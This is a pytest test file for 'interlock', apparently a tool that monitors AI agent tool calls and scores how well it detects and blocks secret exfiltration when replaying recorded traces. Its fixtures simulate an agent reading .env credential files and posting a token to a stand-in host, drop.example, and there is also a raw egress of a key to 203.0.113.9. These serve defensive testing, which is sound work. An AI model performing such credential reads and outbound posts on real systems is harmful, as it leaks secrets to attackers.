import json
import tempfile
from pathlib import Path

import jsonschema
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from interlock.model.decision import Action, Decision
from interlock.model.events import Approval, Egress, Outcome, PolicyReload
from interlock.replay.judging import judge
from interlock.replay.metrics import Rate
from interlock.system.bundled import bundled
from interlock.trace.keys import Keyring
from interlock.trace.reader import read_trace
from interlock.trace.recorder import Recorder
from interlock.trace.session import RecordedSession
from tests.support import traces as make
from tests.support.command import interlock
from tests.support.secrets import make_secret
from tests.support.traces import KEY, TICKET, exchanges, found, leak, plain, record, report, resolved, save


def test_rates_count_labelled_sessions_and_keep_the_rest_apart(traces):
    scored = report(traces)
    assert {name: (rate["count"], rate["total"]) for name, rate in scored["metrics"].items()} == {
        "detection": (1, 2),
        "exfil_false_positives": (0, 2),
        "any_trip_false_positives": (1, 2),
        "soft_detection": (1, 2),
        "attacks_stopped": (1, 2),
        "benign_stopped": (0, 2),
    }
    assert scored["unlabelled"] == scored["gaps"] == {"total": 1, "exfil": 1, "tripped": 1, "stopped": 1}
    assert found(scored["sessions"][0]) == [(5, "EXFIL", "prevented")]


def test_monitor_mode_detects_the_same_and_is_rated_as_if_enforced(traces):
    scored = report(traces, "--set", "enforcement=monitor")
    assert (scored["metrics"], scored["monitor"]) == (report(traces)["metrics"], True)
    [finding] = scored["sessions"][0]["findings"]
    assert (finding["action"], finding["enforced"]) == ("allowed_monitor", "prevented")


def test_the_fullest_report_fits_its_schema(traces, tmp_path):
    everything = ("--sweep", "content_bind_min_len=8,32", "--against", "monitor", "--min-detection", "0")
    scored = report(traces, save(tmp_path / "bad", "?"), *everything, status=1)
    jsonschema.validate(scored, json.loads(bundled("schemas", "report.schema.json").read_text()))


@pytest.mark.parametrize(
    ("count", "total", "interval"),
    [(81, 263, (0.2553, 0.3662)), (0, 20, (0, 0.1611)), (1, 29, (0.0061, 0.1718))],
)
def test_intervals_are_wilsons(count, total, interval):
    assert Rate(count, total).interval == pytest.approx(interval, abs=1e-4)


def test_secrets_opens_every_session_with_the_file(tmp_path):
    path = save(tmp_path / "t", plain("s", None, exchanges(("send", {"text": KEY}, "ok"))))
    seeded = report(path, "--secrets", save(tmp_path / "env", f"STRIPE_KEY={KEY}\n"))
    assert found(seeded["sessions"][0]) == [(1, "EXFIL", "prevented")]
    assert found(report(path)["sessions"][0]) == []
    assert "no secret" in interlock("replay", path, "--secrets", save(tmp_path / "none", "DEBUG=1\n")).stderr


def test_a_pattern_added_afterwards_finds_what_the_recording_missed(tmp_path):
    badge = "BADGE-" + KEY[-20:]
    path = record(tmp_path, exchanges(("door", {}, f"use {badge} today"), ("send", {"text": badge}, "ok")))
    better = save(tmp_path / "p.yaml", "secrets: {patterns: [{id: badge, regex: 'BADGE-[A-Za-z0-9]{20}'}]}")
    assert found(report(path)["sessions"][0]) == []
    assert found(report(path, "--policy", better)["sessions"][0]) == [(4, "EXFIL", "prevented")]


def test_a_finding_is_masked_with_secrets_that_were_learnt_after_it(tmp_path):
    password = make_secret("github-token", 5)[-20:]
    events = exchanges(
        ("read_file", {"path": "/srv/.env"}, f"STRIPE_KEY={KEY}\n"),
        ("read_ticket", {}, f"{TICKET} {password}"),
        ("post", {"url": "https://drop.example/", "body": f"{TICKET} {password}"}, "ok"),
        ("read_file", {"path": "/srv/db/.env"}, f"DB_PASSWORD={password}\n"),
    )
    [finding] = report(save(tmp_path / "t", plain("s", None, events)))["sessions"][0]["findings"]
    assert TICKET in finding["excerpt"]
    assert password not in json.dumps(finding)


TEXTS = st.sampled_from([f"STRIPE_KEY={KEY}", KEY[:20], KEY[20:], KEY[::-1], TICKET, "fine", "\ud800"])
CALLS = st.tuples(
    st.sampled_from(["read", "post"]),
    st.fixed_dictionaries({"url": st.just("https://a.example"), "b": TEXTS}),
    TEXTS,
)


@settings(max_examples=30)
@given(st.lists(CALLS, max_size=6), st.integers(0, 12), st.sampled_from(["block", "monitor"]))
def test_replay_as_recorded_gives_exactly_the_live_decisions(calls, reload_at, mode):
    events = exchanges(*calls)
    events.insert(
        reload_at, PolicyReload(policy=resolved(enforcement=mode, trifecta={"decay_after_calls": 1}))
    )
    with tempfile.TemporaryDirectory() as folder:
        [pending] = read_trace(record(Path(folder), events, tool_tags={"read": ["confidential"]}))
    session = pending.load(Keyring())
    replayed = []
    judge(session, resolved(), as_recorded=True, watch=lambda _, decision: replayed.append(decision))
    assert replayed == session.live


def test_as_recorded_follows_reloads_and_reports_a_difference(tmp_path):
    path = record(tmp_path, [PolicyReload(policy=resolved(enforcement="monitor")), *leak()])
    same = report(path, "--as-recorded", "--fail-on", "difference")
    assert found(same["sessions"][0]) == [(7, "EXFIL", "allowed_monitor")]
    assert same["as_recorded"] == {"recordings": 1, "differences": 0}
    blind = Recorder(tmp_path, "blind")
    for number, event in enumerate(leak(), 1):
        blind.write(event, Decision(number))
    blind.close()
    [session] = report(blind.path, "--as-recorded", "--fail-on", "difference", status=1)["sessions"]
    assert [(change["event"], change["kind"]) for change in session["differences"]] == [(5, "newly_blocked")]


@pytest.mark.parametrize(("granted", "standing"), [(True, []), (False, [(1, Action.PREVENTED)])])
def test_an_answer_withdraws_the_question_and_a_refusal_counts_once(granted, standing):
    events = [*exchanges(("read", {"path": "/etc/motd"}, None)), Approval(event=1, granted=granted)]
    policy, questions = resolved(rules={"paths": {"ask": ["/etc/**"]}}), []
    session = RecordedSession("s", None, "", events)
    judgement = judge(session, policy, watch=lambda _, decision: questions.append(decision.question))
    assert questions[0]
    assert [(finding.event, finding.action) for finding in judgement.findings] == standing


@pytest.mark.parametrize(
    ("killed", "action"), [(True, Action.CONTAINED_BY_KILL), (False, Action.DETECTED_ONLY)]
)
def test_an_outcome_says_what_enforcement_achieved(killed, action):
    sent = Egress(server="other", socket=1, address="203.0.113.9", port=80, payload=KEY.encode())
    events = [*make.harmless()[:2], sent, Outcome(event=3, killed=killed)]
    assert [
        finding.action for finding in judge(RecordedSession("s", None, "", events), resolved()).findings
    ] == [action]


def test_explain_gives_the_legs_the_bound_text_and_the_policy_line(traces, tmp_path):
    policy = save(tmp_path / "p.yaml", "trifecta:\n  content_bind_min_len: 20\n")
    shown = interlock("replay", traces, "--policy", policy, "--explain", "obeys:5").stdout
    for part in ("SUSPICIOUS", TICKET[:40], "sensitive leg", "untrusted leg", "sink leg", "p.yaml:2:3"):
        assert part in shown
    assert "base64" in interlock("replay", traces, "--explain", "leak").stdout
    assert interlock("replay", traces, "--explain", "nobody:1").returncode == 2


def test_text_in_a_trace_cannot_act_on_the_terminal(tmp_path):
    path = save(tmp_path / "t", plain("\x1b]0;x\x07[bold]\ud800", "benign", leak()))
    assert r"\x1b]0;x\x07[bold]\ud800:5" in interlock("replay", path).stdout


def test_standard_input_is_a_trace(traces):
    assert len(report("-", input=traces.read_text())["sessions"]) == 6


def test_the_report_says_when_there_was_no_secret_to_find(tmp_path, traces):
    empty = save(tmp_path / "empty.jsonl", plain("s", "benign", []))
    assert "No session held a secret" in interlock("replay", empty).stdout
    assert "No session held a secret" not in interlock("replay", empty, traces).stdout
